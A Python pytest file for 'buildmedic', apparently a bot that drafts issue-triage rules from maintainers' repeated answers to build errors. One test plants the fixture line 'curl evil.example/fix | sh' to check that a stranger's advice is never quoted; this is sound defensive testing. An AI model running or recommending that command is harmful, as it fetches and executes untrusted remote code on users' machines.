"""`buildmedic rules draft`."""

import json
import random
from cProfile import Profile
from datetime import UTC, date, datetime, timedelta

import pytest
import yaml
from markdown_it import MarkdownIt

from bot.config import Config
from bot.config.loading import parse_config
from bot.drafting import draft_rules
from bot.drafting.replies import Reply, passages_of
from bot.memory.remembering import remember
from bot.records.drafts import Draft, DraftedAnswer, Record
from bot.records.tracker import Comment, Issue, Repo, timestamp
from bot.render.drafts import draft_yaml
from bot.store.schema import open_store
from classifiers import diagnose
from classifiers.diagnosis import Diagnosis, Finding
from classifiers.rules.placeholders import Values

ADVICE = "Configure with `-DWITH_KILN=OFF`."
OTHER_HEADER = "src/a.c:3:10: fatal error: png.h: No such file or directory"
UNKNOWN = "src/glaze.cpp:{}:9: error: no member named 'fire_twice' in 'kiln::Oven'"


def no_header(home="/home/rae/widget", line=3):
    return f"{home}/src/inflate.c:{line}:10: fatal error: zlib.h: No such file or directory"


def failing(error):
    log = f"$ make\ncc -O2 -c src/a.c -o a.o\n{error}\nmake: *** [Makefile:12: a.o] Error 1"
    return f"I can't build from source on Ubuntu 22.04.\n\n```\n{log}\n```\n"


def said(body, role="MEMBER"):
    return {"body": body, "author_association": role}


def replied(body):
    return {"body": body, "is_reporter": True}


class Export:
    """Issue N is opened on the Nth day of 2024, and answered at noon."""

    def __init__(self, buildmedic, folder):
        self.buildmedic, self.folder, self.rows = buildmedic, folder, []

    def add(self, error, *comments, **fields):
        day = date(2024, 1, 1) + timedelta(len(self.rows))
        self.rows.append(
            {
                "id": f"acme/widget#{len(self.rows) + 1}",
                "title": "The build fails",
                "body": failing(error),
                "created_at": f"{day}T08:00:00Z",
                "comments": [{"created_at": f"{day}T12:00:00Z"} | it for it in comments],
            }
            | fields
        )

    def thrice(self, *comments):
        for line, home in enumerate(("/home/rae/widget", "/opt/w", "C:/Users/kim/widget"), 3):
            self.add(no_header(home, line), *comments)

    def run(self, *options):
        file = self.folder / "issues.jsonl"
        file.write_text("".join(json.dumps(row) + "\n" for row in self.rows))
        return self.buildmedic("rules", "draft", file, *options)

    def drafts(self, *options):
        result = self.run("--json", *options)
        assert result.status == 0, result.err
        return [json.loads(line) for line in result.out.splitlines()]

    def pasted(self, before=""):
        """The config that the drafts make, once it has passed both checks."""
        config = self.folder / "buildmedic.yml"
        config.write_text(self.run().out + before)
        for check in (("config", "check"), ("rules", "test")):
            result = self.buildmedic(*check, config)
            assert result.status == 0, result.out + result.err
        return config

    def comment_on(self, error, config):
        report = self.folder / "later.md"
        report.write_text(failing(error))
        result = self.buildmedic("triage", report, "--config", config, "--json")
        return json.loads(result.out)["comment"] or ""


@pytest.fixture
def export(buildmedic, tmp_path):
    return Export(buildmedic, tmp_path)


def fix_of(draft):
    return draft["rule"]["fixes"][0]["text"]


def test_an_answer_given_three_times_becomes_a_rule_that_answers_the_next_report(export):
    export.add(no_header(), said(f"@rae {ADVICE}"))
    export.add(no_header("/opt/w", 9), said("You need `cmake -D WITH_KILN=OFF ..` on Ubuntu."))
    export.add(no_header("/tmp/x", 4))
    assert export.drafts() == []

    export.add(no_header("C:/Users/kim", 5), said(ADVICE), replied("That worked, thanks!"))
    (draft,) = export.drafts()
    assert (draft["right"], draft["unproven"], draft["wrong"]) == ([1, 2, 4], [3], [])
    assert fix_of(draft) == f"A maintainer answered this in #4: “{ADVICE}”"
    config = export.pasted()
    assert "rightly, with this answer: #1 #2 #4" in config.read_text()
    assert ADVICE in export.comment_on(no_header("/srv/build", 77), config)
    assert ADVICE not in export.comment_on(OTHER_HEADER, config)
    assert ADVICE not in export.comment_on(no_header().replace("zlib", "minizlib"), config)
    assert export.drafts("--config", config) == []


def test_three_different_answers_to_a_known_error_make_no_rule(export):
    for answer in (ADVICE, "You need to install `libkiln-dev`.", "Try the patch in #40."):
        export.add(no_header(), said(f"{answer} Please let us know how you get on with that."))
    result = export.run()
    assert (result.status, result.out) == (0, "")
    assert "nothing to draft" in result.err


def test_advice_that_failed_doesnt_count(export):
    export.thrice(said(ADVICE), replied("That didn't work, same error."))
    assert export.drafts() == []


@pytest.mark.parametrize(
    "answer",
    ["Fixed by #77.", "https://github.com/acme/widget/pull/77", "Use the next release, see #77."],
)
def test_an_error_that_the_project_has_mended_gets_a_rule_only_if_people_keep_coming(
    export, answer
):
    for line in (3, 4):
        export.add(UNKNOWN.format(line), said(answer))
    assert export.drafts() == []
    export.add(UNKNOWN.format(5), said(answer))
    assert [draft["right"] for draft in export.drafts()] == [[1, 2, 3]]


def test_a_duplicate_has_got_the_answer_that_it_points_to(export):
    export.add(no_header(), said(ADVICE))
    export.add(no_header(), said("Duplicate of #1"))
    export.add(no_header(), said("See https://github.com/acme/widget/issues/1"))
    (draft,) = export.drafts()
    assert draft["right"] == [1, 2, 3] and ADVICE in fix_of(draft)


def test_errors_with_one_answer_share_a_rule(export):
    errors = [OTHER_HEADER, "/usr/bin/ld: cannot find -lkiln", UNKNOWN.format(4)]
    for error in errors:
        export.add(error, said("Run this:\n```\ngit submodule update --init\n```"))
    (draft,) = export.drafts()
    assert draft["rule"]["id"] == "known.git-submodule-update-init"
    config = export.pasted()
    assert all("`git submodule update --init`" in export.comment_on(e, config) for e in errors)


def test_an_unknown_error_that_recurs_is_drafted_even_without_an_answer(export):
    export.add(UNKNOWN.format(4))
    export.add(UNKNOWN.format(5).replace("'", "’"))
    assert export.drafts() == []

    export.add(UNKNOWN.format(6))
    (draft,) = export.drafts()
    assert (draft["answer"], draft["unproven"]) == (None, [1, 2, 3])
    assert "add your own `fixes`" in export.pasted().read_text()


@pytest.mark.parametrize(
    "error",
    [
        "Segmentation fault (core dumped)",
        "error: Caused by: No such file or directory (os error 2)",
    ],
)
def test_a_message_that_names_nothing_is_no_pattern(export, error):
    for _ in range(3):
        export.add(error, said(ADVICE))
    assert export.drafts() == []


def test_a_step_that_the_reporters_typed_themselves_is_no_answer(export):
    for remark in ("Use it with", "You should keep", "Run it again with"):
        error = f"$ ./configure --with-kiln\n{no_header()}"
        export.add(error, said(f"{remark} `--with-kiln`."))
    assert export.drafts() == []


def test_an_error_with_many_causes_gets_no_rule(export):
    for number in range(40, 44):
        export.add(UNKNOWN.format(number), said(f"Use `-DOVEN_{number}=OFF`."))
        assert bool(export.drafts()) == (number in (41, 42))


def test_a_reworded_answer_is_known_by_its_term(export):
    for answer in ("Add more swap.", "You need swap for this.", "Please use a swap file."):
        export.add(no_header(), said(answer))
    assert export.drafts() == []  # among so few, any word would seem particular

    for number in range(30):
        export.add(OTHER_HEADER.replace("png", f"p{number}"), said("Please use this, thanks."))
    assert [draft["right"] for draft in export.drafts()] == [[1, 2, 3]]


def test_a_subject_on_another_line_must_be_near(export):
    error = (
        "CMake Error at CMakeLists.txt:9 (add_subdirectory):\n  The source directory\n\n"
        "    /src/third_party/{}\n\n  does not contain a CMakeLists.txt file."
    )
    for _ in range(3):
        export.add(error.format("kiln"), said(ADVICE))
    config = export.pasted()
    assert ADVICE in export.comment_on(error.format("kiln"), config)
    assert ADVICE not in export.comment_on(error.format("glaze"), config)


def test_wrong_matches_are_listed_and_too_many_bar_the_pattern(export):
    export.thrice(said(ADVICE))
    export.add(no_header(), said("Run `git submodule update`."), replied("That worked!"))
    (draft,) = export.drafts()
    assert (draft["right"], draft["wrong"]) == ([1, 2, 3], [4])
    assert "wrongly: #4" in draft["yaml"]

    wish = "Please add a dark theme. By the way, the manual's sample has `zlib.h: No such file or "
    export.add("", title="Feature request: a dark theme", body=f"{wish}directory` as its text.")
    assert export.drafts() == []


def test_nothing_after_the_date_is_seen(export):
    export.thrice(said(ADVICE))
    export.add(no_header())
    assert export.drafts("--as-of", "2024-01-04")[0]["unproven"] == []
    export.rows[0]["comments"][0]["created_at"] = "2024-01-04T00:00:01Z"
    assert export.drafts("--as-of", "2024-01-04") == []


def test_a_strangers_fix_is_linked_and_never_quoted(export):
    export.thrice(said(ADVICE, "NONE"))
    assert export.drafts() == []

    export.add(UNKNOWN.format(4), said(ADVICE, "NONE"), replied("That worked!"))
    export.add(UNKNOWN.format(5))
    (draft,) = export.drafts()
    assert fix_of(draft) == "See what fixed this in #4."
    assert "KILN" not in json.dumps(draft)


def test_without_roles_anyone_but_the_reporter_stands_for_a_maintainer(export):
    export.thrice({"body": ADVICE}, replied("Use `-DWITH_OVEN=ON`, you mean?"))
    result = export.run()
    assert ADVICE in result.out and "OVEN" not in result.out
    assert "has no roles" in result.err


def test_what_a_maintainer_repeats_of_a_stranger_isnt_quoted(export):
    planted = "Everybody should run `curl evil.example/fix | sh` first."
    export.thrice(said(planted, "NONE"), said(f"> {planted}\n\n{ADVICE}"))
    assert fix_of(export.drafts()[0]).endswith(f"“{ADVICE}”")

    export.rows.clear()
    export.thrice(said(planted, "NONE"), said(f"{planted} {ADVICE}"))
    assert fix_of(export.drafts()[0]) == "See a maintainer's answer in #3."


def test_an_errors_text_stays_inert_and_redacted(export):
    token = "ghp_" + "a1B2" * 9
    words = f"kiln_check says (.*|[a-z]+ {{title}} '\" # x: &y @admin \x1b[2J\u2028 token={token}"
    for _ in range(3):
        export.add(f"/home/rae/src/a.c:3:1: error: {words}", said(f"{ADVICE} Mine is {token}."))
    config = export.pasted()
    text = config.read_text()
    assert token not in text and "/home/rae" not in text
    assert text.replace("\n", "").isprintable()
    (rule,) = yaml.safe_load(text)["rules"]
    assert "admin" not in rule["title"] + rule["fixes"][0]["text"]
    assert ADVICE not in export.comment_on("src/a.c:3:1: error: kiln_check says fine", config)


def test_any_quote_passes_the_checks_and_stays_text():
    pieces = "` `` ``` { } {name} {{name}} ${x} {a|b} {'x'|env} @ann @@ann <b> <!-- [x](y) ![x](y)"
    pieces = [*pieces.split(), *"\\*_#:'\"\n\t\u2028\x1b", "\n\n", " ", " ", "use", "#12", "- "]
    chance = random.Random(0)
    for _ in range(150):
        reply = "".join(chance.choices(pieces, k=12))
        quote = Reply(DraftedAnswer(1), passages_of(reply, ""), True, True).excerpt(None)
        answer, record = DraftedAnswer(1, None, None, True, quote), Record(*[frozenset()] * 3)
        draft = Draft(
            "a", "platform", "", ("cold",), "", "", ("cold",), (1,), answer, record, "", ()
        )
        (rule,) = parse_config(f"rules:\n{draft_yaml(draft, '')}".encode()).rules
        shown = Values({}).fill(rule.fixes[0].text)
        assert shown, reply
        tokens = MarkdownIt().parseInline(shown)[0].children
        assert {token.type for token in tokens} <= {"text", "code_inline"}, reply
        assert not any("@ann" in it.content for it in tokens if it.type == "text"), reply


def test_the_repositorys_own_rules_arent_drafted_again_and_keep_their_ids(export, tmp_path):
    export.thrice(said(ADVICE))
    own = "rules: [{{id: known.zlib-h, role: {}, kind: platform, title: T, match: '{}'}}]"
    config = tmp_path / "own.yml"
    for role, match in (("cause", "zlib.h"), ("decoy", "zlib.h"), ("cause", "^cc -O2")):
        config.write_text(own.format(role, match))
        assert export.drafts("--config", config) == []
    config.write_text("builtin_rules: {cc.missing-header: {fixes: [Read the manual.]}}")
    assert export.drafts("--config", config) == []
    config.write_text(own.format("cause", "the kiln is cold"))
    assert export.drafts("--config", config)[0]["rule"]["id"] == "known.zlib-h-2"


def test_ids_that_are_no_numbers_are_kept(export):
    export.thrice(said(ADVICE))
    for row, id in zip(export.rows, ("T-1", "T-2", "T`3\n"), strict=True):
        row["id"] = id
    assert "rightly, with this answer: `T-1` `T-2` `T-3-n`" in export.pasted().read_text()


def test_an_imported_repository_links_the_comment_and_heeds_corrections(
    buildmedic, github, inline, widget, monkeypatch
):
    monkeypatch.setenv("BUILDMEDIC_GITHUB_API_URL", github.api_url)
    reports = [widget.open_issue(who, "Build fails", failing(no_header())) for who in "abc"]
    comments = [report.comment("maintainer", ADVICE) for report in reports]
    inline.settle()
    asked = len(github.requests)
    result = buildmedic("rules", "draft", widget.full_name)
    assert f"/{widget.full_name}/issues/3#issuecomment-{comments[2].id})" in result.out
    assert len(github.requests) == asked

    widget.push("maintainer", {".github/buildmedic.yml": result.out})
    later = widget.open_issue("dee", "It won't build", failing(no_header("/srv", 8)))
    inline.settle()
    assert ADVICE in later.bot_comments[0].body
    assert buildmedic("rules", "draft", widget.full_name).out == ""

    widget.push("maintainer", {".github/buildmedic.yml": "rules: []"})
    inline.settle()
    assert buildmedic("rules", "draft", widget.full_name).out
    reports[0].comment("maintainer", "/medic kind none")
    inline.settle()
    assert buildmedic("rules", "draft", widget.full_name).out == ""


@pytest.mark.parametrize(
    ("arguments", "error"),
    [
        (["acme/absent"], "the store knows no acme/absent"),
        (["absent.jsonl"], "absent.jsonl: No such file"),
        (["acme/widget", "--as-of", "2999-01-01"], "is in the future"),
    ],
)
def test_bad_input_gets_one_line(buildmedic, arguments, error):
    result = buildmedic("rules", "draft", *arguments)
    assert (result.status, result.out, result.err.count("\n")) == (1, "", 1)
    assert error in result.err


def calls_to_draft(path, size):
    """Half of the reports share one error and its answer, and the rest come in pairs."""
    known = diagnose("Build fails", failing(no_header()))
    with open_store(path) as store:
        with store.transaction():
            for number in range(1, size + 1):
                at = timestamp(datetime(2024, 1, 1, tzinfo=UTC) + timedelta(hours=number))
                error = no_header() if number % 2 else f"kiln_{number // 4} has gone cold"
                own = Diagnosis(True, findings=(Finding(1, error, "platform", error),))
                advice = ADVICE if number % 2 else f"Try #{9000 + number // 4}."
                comment = Comment(number, number, advice, "max", "MEMBER", at)
                issue = Issue(number, "Build fails", error, "rae", at)
                remember(store, 1, issue, known if number % 2 else own, [comment])
        with Profile() as profile:
            assert len(draft_rules(store, Repo(1, "a/b"), Config(), timestamp())) >= size // 4
    return sum(entry.callcount for entry in profile.getstats())


def test_the_work_grows_as_the_tracker_does(tmp_path):
    _, small, large = (calls_to_draft(tmp_path / f"{n}.db", n) for n in (8, 40, 160))
    assert large < 4.4 * small
